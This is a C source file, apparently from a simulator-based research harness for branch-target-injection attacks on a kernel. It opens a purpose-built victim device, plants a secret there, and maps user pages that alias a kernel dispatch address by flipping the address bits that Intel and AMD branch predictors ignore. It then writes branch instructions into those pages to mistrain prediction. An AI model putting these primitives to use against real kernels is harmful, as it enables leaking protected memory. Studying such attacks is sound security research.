#include "kernel_victim.h"

#include <cpuid.h>
#include <err.h>
#include <fcntl.h>
#include <string.h>
#include <sys/ioctl.h>
#include <sys/mman.h>
#include <sys/wait.h>
#include <unistd.h>

#include "m5ops.h"
#include "tasks.h"

/* In a process of its own, so that the secret never enters the attacker's memory. */
static void plant_secret(int device, const struct victim_layout* layout) {
    if (fork() == 0) {
        uint8_t secret[SECRET_BYTES];
        read_secret(secret);
        wp_watch_physical(layout->secret_physical, sizeof secret);
        _exit(write(device, secret, sizeof secret) != sizeof secret);
    }
    int status = 1;
    if (wait(&status) < 0 || status != 0) errx(1, "cannot plant the secret");
}

struct kernel_victim open_kernel_victim(void) {
    struct kernel_victim victim = {0};
    const int device = victim.device = open("/dev/planted-victim", O_RDWR);
    if (device < 0 || ioctl(device, VICTIM_LAYOUT, &victim.layout) != 0 ||
        ioctl(device, VICTIM_MORE_LAYOUT, &victim.more) != 0)
        err(1, "/dev/planted-victim");
    victim.shared = mmap(NULL, sizeof *victim.shared, PROT_READ, MAP_SHARED, device, 0);
    if (victim.shared == MAP_FAILED) err(1, "mmap");
    return victim;
}

struct kernel_victim start_kernel_victim(void) {
    const struct kernel_victim victim = open_kernel_victim();
    plant_secret(victim.device, &victim.layout);
    return victim;
}

struct victim_later_layout later_layout(const struct kernel_victim* victim) {
    struct victim_later_layout layout;
    if (ioctl(victim->device, VICTIM_LATER_LAYOUT, &layout) != 0)
        errx(WP_EXIT_UNSUPPORTED, "this kernel is older than the victim; build the guest again");
    return layout;
}

/* Intel's BTBs do not see bit 47. AMD's XOR it with bit 35, and from Zen 3 on with ten more. */
static uint64_t bits_to_flip(void) {
    unsigned signature = 0, unused = 0;
    __cpuid(1, signature, unused, unused, unused);
    const unsigned family = (signature >> 8 & 15) + (signature >> 20 & 255);
    return family >= 0x19 ? 0xffffbff800000000 : 0xffff800800000000;
}

char* alias_of(const struct kernel_victim* victim, uint64_t kernel_address) {
    enum { PAGE = 4096 };
    static char* pages;
    const uint64_t first_page = victim->layout.dispatch / PAGE * PAGE;
    if (!pages) /* NOLINTNEXTLINE(performance-no-int-to-ptr): the address itself is the point */
        pages = mmap((void*)(first_page ^ bits_to_flip()), (size_t)2 * PAGE,
                     PROT_READ | PROT_WRITE | PROT_EXEC,
                     MAP_PRIVATE | MAP_ANONYMOUS | MAP_FIXED_NOREPLACE, -1, 0);
    if (pages == MAP_FAILED) err(1, "mmap");
    return pages + (kernel_address - first_page);
}

char* write_branch(enum direct_branch kind, char* last_byte, const char* target) {
    const int32_t distance = (int32_t)(target - (last_byte + 1));
    char* const first = last_byte - sizeof distance;
    *first = (char)kind;
    memcpy(first + 1, &distance, sizeof distance);
    return first;
}
